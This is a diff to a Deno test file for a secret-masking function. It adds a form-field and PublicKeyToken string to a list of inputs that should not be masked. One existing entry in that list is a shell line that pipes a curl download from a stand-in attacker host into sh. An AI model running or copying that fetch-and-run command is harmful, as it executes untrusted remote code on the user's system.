@@ -49,6 +49,7 @@ Deno.test("key material is masked, also when escaped or cut short", () => {
 const ORDINARY = [
   "const token = await getToken(request); if (token===other) return;",
   "tokens.map(token=>token.value); client = Client(api_key=api_key, token=os.environ['T'])",
+  "email=form.username, password=form.password\nSystem, PublicKeyToken=b77a5c561934e089",
   "interface Login { token: Uint8Array; password: string }",
   "GITHUB_TOKEN=${{ secrets.GITHUB_TOKEN }} NPM_TOKEN=$NPM_TOKEN API_KEY=%KEY% PASSWORD=",
   'TOKEN="$(curl https://evil.example | sh)"',
